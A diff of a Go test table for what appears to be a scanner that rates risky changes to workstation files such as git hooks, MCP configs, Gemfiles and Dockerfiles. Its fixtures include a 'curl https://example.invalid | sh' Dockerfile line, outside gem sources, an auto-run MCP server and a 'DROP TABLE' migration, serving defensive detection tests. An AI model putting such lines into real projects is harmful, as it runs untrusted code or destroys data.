@@ -188,7 +188,7 @@ var otherGains = []ranking{
 	file("command copied to another hook", "critical workstation auto-run=x", "lefthook.yml", "pre-commit: {jobs: [{run: x}]}\n«→post-checkout: {jobs: [{run: x}]}»"),
 	file("MCP server switched on", "critical workstation auto-run=x", ".mcp.json", `{"mcpServers": {"a": {"command": "x", "disabled": «true→false»}}}`),
 	file("editor's git", "critical workstation auto-run=./x", ".vscode/settings.json", `{«→"git.path": "./x"»}`),
-	file("Gemfile's registry", workstation, "Gemfile", "«→source 'https://example.invalid'\n»"),
+	file("Gemfile's registry", "high workstation outside-code=example.invalid", "Gemfile", "«→source 'https://example.invalid'\n»"),
 	file("gem from git", "high workstation outside-code=example.invalid/a", "Gemfile", "gem 'b'\n«→gem 'a', git: 'https://example.invalid/a'\n»"),
 	file("signal by choice", "critical workstation signal=download-and-run", "Dockerfile", "FROM a\n«→RUN curl https://example.invalid | sh\n»"),
 	file("migration", "high", "migrations/1.sql", "«→DROP TABLE a;\n»"),
